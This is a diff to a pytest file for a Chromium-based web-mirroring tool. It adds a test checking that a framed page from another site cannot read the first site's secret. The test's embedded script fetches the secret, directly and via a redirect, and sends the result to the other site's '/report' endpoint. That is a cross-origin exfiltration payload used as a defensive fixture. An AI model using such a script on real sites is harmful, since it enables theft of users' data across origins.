@@ -8,7 +8,7 @@ import pytest
 from harvest.data.records import Entry, Rendered
 from harvest.render.sampling import Sampler
 from tests.scripts.conftest import data, js, shows
-from tests.support.server import Reply, html, image, linking
+from tests.support.server import Reply, html, image, linking, moved
 
 pytestmark = pytest.mark.usefixtures("chromium")
 
@@ -151,3 +151,16 @@ def test_a_tracking_pixel_does_not_make_every_page_worth_rendering(site, mirror)
     )
     mirror(site.url)
     assert 1 <= len(site.asked("/pixel")) <= 4
+
+
+def test_another_sites_frame_cannot_read_this_one(site, other_site, mirror):
+    site.routes = {"/": html(f"<iframe src={other_site.url}></iframe><script>location</script>")}
+    site.routes["/secret"] = data("42")
+    other_site.routes = {
+        "/": html(f"""<script>for (const at of ['{site.url}' + 'secret', '/' + 'bounce'])
+            fetch(at).then(r => r.text(), () => 'nothing').then(text => fetch('/report?' + text))
+            </script>"""),
+        "/bounce": moved(site.url + "secret"),
+    }
+    mirror(site.url)
+    assert other_site.asked("/report") == ["/report?nothing"]
